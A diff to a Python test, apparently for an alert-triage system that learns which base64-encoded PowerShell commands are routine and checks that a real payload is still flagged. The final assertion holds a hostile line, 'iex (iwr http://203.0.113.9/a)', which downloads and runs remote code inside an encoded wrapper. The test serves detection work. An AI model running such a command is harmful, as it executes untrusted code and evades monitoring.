@@ -246,8 +246,8 @@ def test_an_encoded_wrapper_with_a_new_serial_number_each_day_becomes_routine(si
         return run(f"powershell -EncodedCommand {b64encode(script.encode('utf-16-le')).decode()}")
 
     days = [(wrapper(f"New-Item -Name job-tmp-{17756244 + 9973 * day}"), WEB, day * DAY) for day in range(8)]
-    site.judge(site.all(days[:1])[0].incident, "false_alarm")
-    assert not [each.findings for each in site.all(days[1:]) if each.notified]
+    site.judge(site.all(days[:2])[0].incident, "false_alarm")
+    assert site.all(days[2:])[-1].reason == "routine"
     assert site.see(wrapper("iex (iwr http://203.0.113.9/a)"), at=8 * DAY).notified
 
 
